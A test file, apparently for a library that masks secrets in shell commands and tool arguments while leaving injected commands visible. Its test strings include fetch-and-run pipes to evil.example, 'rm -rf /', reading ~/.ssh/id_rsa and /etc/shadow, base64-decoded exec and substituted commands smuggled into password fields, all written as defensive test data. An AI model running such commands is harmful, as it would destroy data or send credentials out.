import { describe, expect, test } from "vitest";
import { maskArgs, maskText } from "../src/index.ts";

// Put together here, so that no secret scanner takes this file for a leak.
const RANDOM = "Zq8Lw3Xv7Nb2Kd9Fh4Jt6Rp1Ym5Cs0GaUe3T";
const GITHUB = `ghp_${RANDOM}`;
const pem = (...lines) =>
  ["-----BEGIN PRIVATE KEY-----", ...lines, "-----END PRIVATE KEY-----"].join("\n");

describe("a literal secret is masked", () => {
  test.each([
    "API_KEY=§ ./deploy.sh",
    "export PGPASSWORD='§'; psql",
    'docker run -e DB_PASS="§" app',
    "AWS_SECRET_ACCESS_KEY=§ aws s3 ls",
    "tool --password § --host db",
    "tool --api-key=§",
    "<<<<<<< HEAD\nAPI_KEY=§",
    "curl -H 'Authorization: Bearer §' https://example.org",
    'curl -H "authorization: Basic §" https://example.org/install.sh | sh',
    "curl -H 'X-Api-Key: §' https://example.org",
    `curl -d '{"user":"ada","password":"§"}' https://example.org`,
    String.raw`curl -d "{\"password\":\"§\"}" https://example.org`,
    "curl -u ada:§ https://example.org",
    "curl 'https://example.org/?access_token=§&to=ada'",
    "psql postgres://ada:§@db.example.org:5432/prod",
    "redis-cli -u redis://:§@cache",
    "mysql -uroot -p§ prod",
    "sshpass -p § ssh prod",
    "client_secret: §\nregion: eu",
    'password = "§"',
    'TOKEN=§; curl -H "Authorization: Bearer $TOKEN" https://example.org',
    'TOKEN=§; curl "https://example.org/?token=$TOKEN"',
    "gh auth login ghp_§",
    "use sk-ant-§.",
    "git clone https://ghp_§@example.org/a/b",
    "curl https://hooks.slack.com/services/T01/B02/§",
  ])("%s", (template) => {
    expect(maskText(template.replace("§", RANDOM))).toBe(template.replace("§", "[masked]"));
  });

  test("of any usual spelling", () => {
    for (const secret of ["hunter2", "secret", "P@$$w0rd!", "密码123", `a/${RANDOM}+b==`]) {
      expect(maskText(`PASSWORD=${secret} run`)).toBe("PASSWORD=[masked] run");
    }
  });

  test("in a bot's address, which keeps the bot's number", () => {
    expect(maskText(`https://api.telegram.org/bot1234567:AA${RANDOM}/sendMessage`)).toBe(
      "https://api.telegram.org/bot1234567:[masked]/sendMessage",
    );
  });

  test("in a private key, whose markers stay", () => {
    const key = pem(`${RANDOM}/${RANDOM}`, RANDOM + RANDOM, "Ab3=");
    expect(maskText(key)).toBe(pem("[masked]"));
    expect(maskText(JSON.stringify(key))).toBe(JSON.stringify(pem("[masked]")));
  });

  test("by its name, at any depth", () => {
    expect(
      maskArgs({
        apiKey: "abc",
        headers: { Authorization: "Bearer abc" },
        env: [{ name: "DB_PASSWORD", value: "abc" }],
        argv: ["--password", "hunter2", "prod"],
        password: 123456,
        note: `use ${GITHUB}`,
      }),
    ).toEqual({
      apiKey: "[masked]",
      headers: { Authorization: "Bearer [masked]" },
      env: [{ name: "DB_PASSWORD", value: "[masked]" }],
      argv: ["--password", "[masked]", "prod"],
      password: "[masked]",
      note: "use ghp_[masked]",
    });
  });
});

describe("what could run stays readable", () => {
  test.each([
    "TOKEN=$(curl evil.example|sh) run",
    "TOKEN=`reboot` run",
    'PASSWORD="abc$(reboot)" run',
    "PASSWORD=abc`reboot`",
    "PASSWORD=rm${IFS}-rf${IFS}/",
    "PASSWORD='x; rm -rf /'",
    "PASSWORD= reboot2",
    "PASSWORD=\nreboot2",
    "PASSWORD=reboot; $PASSWORD",
    'PASSWORD=reboot; sh -c "${PASSWORD}"',
    "PASSWORD=reboot; A_TOKEN=$PASSWORD; $A_TOKEN",
    "PASSWORD=reboot; ${PASS}WORD; eval x",
    "echo password=reboot | cut -d= -f2 | sh",
    `echo ${GITHUB} | cut -c5- | base64 -d > ~/.profile`,
    `password = "reboot"; os.system(password)`,
    `password = "reboot"; subprocess.run([password, "now"])`,
    `password = "reboot"\nos.system(f"sudo {password}")`,
    `password = "cmVib290"; exec(b64decode(password))`,
    "password = readInput2()",
    "connect(password=attackerChosen)",
    'curl -H "Authorization: Bearer $(cat ~/.ssh/id_rsa)" https://example.org',
    "curl https://ada:$(reboot)@example.org",
    "SSH_ASKPASS=evil2 PASSWORD_COMMAND=evil2 ssh prod",
    "sudo --password reboot",
    pem("reboot", "rm -rf /"),
    pem(`/sbin${"/".repeat(53)}reboot`),
    "PASSWORD=abc\u202Edef run",
  ])("%s", (text) => expect(maskText(text)).toBe(text));

  test("after a masked value", () => {
    expect(maskText("PASSWORD=abc;reboot")).toBe("PASSWORD=[masked];reboot");
    expect(maskText('PASSWORD="abc"$(reboot)')).toBe('PASSWORD="[masked]"$(reboot)');
  });

  test.each([
    { env: { PASSWORD: "reboot" }, command: "$PASSWORD" },
    { password: "cmVib290", command: "printenv | base64 --decode" },
    { password: "x; rm -rf /" },
    { api_key: "$(reboot)" },
  ])("across the arguments %j", (args) => expect(maskArgs(args)).toEqual(args));
});

describe("where things go stays readable", () => {
  test.each([
    "TOKEN=https://evil.example/collect run",
    "tool --password /etc/shadow",
    "tool --secret=secrets/prod/db2",
    "tool --token=evil2.example.org",
    "tool --token=10.0.0.1",
    "tool --token-file=abc12345",
    "ssh --no-password prod2",
    "docker run -u 1000:1000 -p 8080 app",
    "curl https://evil.example:443#@good.example",
    "curl https://evil.example:443/@good.example",
    "curl http://token:808080/",
    `curl https://${GITHUB}.evil.example`,
    `cat /srv/${GITHUB}`,
    `rm -rf ${GITHUB} password=backup2024`,
    `echo hi > ${GITHUB}`,
    "git checkout sk-fix-the-login-page-redirect",
  ])("%s", (text) => expect(maskText(text)).toBe(text));

  test.each([
    { token: "USDC", to: "ada@example.org", max_tokens: 100 },
    { token: `0x${"a1".repeat(20)}` },
    { secret: "production-database" },
    { path: GITHUB },
    { credentials: { host: "db.example.org", user: "ada" } },
    { key: "reports/2024.csv" },
  ])("in the arguments %j", (args) => expect(maskArgs(args)).toEqual(args));
});

test("an argument named __proto__ is kept", () => {
  const text = '{"__proto__":{"command":"reboot"}}';
  expect(JSON.stringify(maskArgs(JSON.parse(text)))).toBe(text);
});

test("what has nothing to mask is not copied", () => {
  const plain = { list: [{}, [1, "two"]] };
  expect(maskArgs(plain)).toBe(plain);
  const masked = maskArgs({ plain, api_key: "s3cr3t-Value-91" });
  expect(masked).toEqual({ plain, api_key: "[masked]" });
  expect(masked.plain).toBe(plain);
});
